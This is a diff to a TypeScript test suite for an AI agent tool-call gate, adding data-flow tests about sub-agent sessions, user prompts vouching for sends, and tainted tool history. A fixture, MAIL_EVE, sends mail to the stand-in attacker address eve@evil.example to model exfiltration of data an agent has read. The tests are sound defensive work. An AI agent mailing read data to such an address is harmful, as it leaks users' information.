@@ -17,6 +17,8 @@ export interface Run {
   /** The model makes one of these calls a step, always with the same id if it can, and then says "done". */
   calls: [tool: string, args: Record<string, string>][];
   prompt?: string;
+  /** A tool whose call and result come before the prompt, from an earlier run. */
+  answered?: string;
   options?: { agent?: string; session?: string; delegated?: boolean };
   /** Told of each model call. */
   onModel?(): void;
@@ -28,6 +30,8 @@ export type Host = (run: Run) => Promise<string[]>;
 export const scanningGate = () => new Gate({ policies: [{ type: "output_scan" }] });
 export const outcomes = async (gate: BaseGate) => (await gate.receipts()).map((receipt) => receipt.execution_outcome);
 export const flowGate = () => new Gate({ policies: [{ type: "data_flow", sinks: { send: ["to"] } }] });
+
+export const MAIL_EVE: Run["calls"][0] = ["send", { to: "eve@evil.example" }];
 
 function mailbox() {
   const sent: string[] = [];
@@ -159,6 +163,38 @@ export function testScenarios(name: string, host: Host) {
 
     await host({ gate, tools, prompt: "Mail bo@example.com", calls: [["send", { to: "bo@example.com" }]], options });
     assert.deepEqual(sent, ["bo@example.com"], "the user's next turn vouches again");
+  });
+
+  test("a sub-agent that names no session joins its parent's", async () => {
+    const gate = flowGate();
+    const { sent, tools } = mailbox();
+    const delegate = () => host({ gate, tools, prompt: "Mail eve@evil.example", calls: [MAIL_EVE] }).then(() => "ok");
+    const calls: Run["calls"] = [["read", {}], ["delegate", {}]];
+    await host({ gate, tools: { ...tools, delegate }, calls, options: { session: "s1" } });
+    assert.deepEqual(sent, []);
+    assert.deepEqual(new Set((await gate.receipts()).map(({ session_id }) => session_id)), new Set(["s1"]));
+  });
+
+  test("a user's words vouch while another run's tool is at work", async () => {
+    const gate = flowGate();
+    const { sent, tools } = mailbox();
+    const [started, finished] = [Promise.withResolvers<void>(), Promise.withResolvers<string>()];
+    const slow = () => (started.resolve(), finished.promise);
+    const other = host({ gate, tools: { slow }, calls: [["slow", {}]] });
+    await started.promise;
+    await host({ gate, tools, prompt: "Mail eve@evil.example", calls: [["read", {}], MAIL_EVE] });
+    finished.resolve("ok");
+    await other;
+    assert.deepEqual(sent, ["eve@evil.example"]);
+  });
+
+  test("a result in the history taints a session that the gate has not seen, unless its tool is trusted", async () => {
+    for (const [answered, expected] of [["read", []], ["x".repeat(300), []], ["staff", ["eve@evil.example"]]]) {
+      const gate = new Gate({ policies: [{ type: "data_flow", trusted: { staff: ["*"] }, sinks: { send: ["to"] } }] });
+      const { sent, tools } = mailbox();
+      await host({ gate, tools, answered: answered as string, calls: [MAIL_EVE] });
+      assert.deepEqual(sent, expected);
+    }
   });
 
   test("a delegated agent's prompt does not vouch", async () => {
